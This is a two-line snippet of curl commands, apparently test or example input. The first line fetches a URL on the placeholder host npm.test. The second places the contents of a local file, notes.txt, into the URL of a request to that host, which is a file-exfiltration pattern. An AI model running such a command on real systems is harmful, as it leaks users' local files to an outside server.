curl -o /dev/null https://npm.test/addition
curl "https://npm.test/addition-$(<notes.txt)"
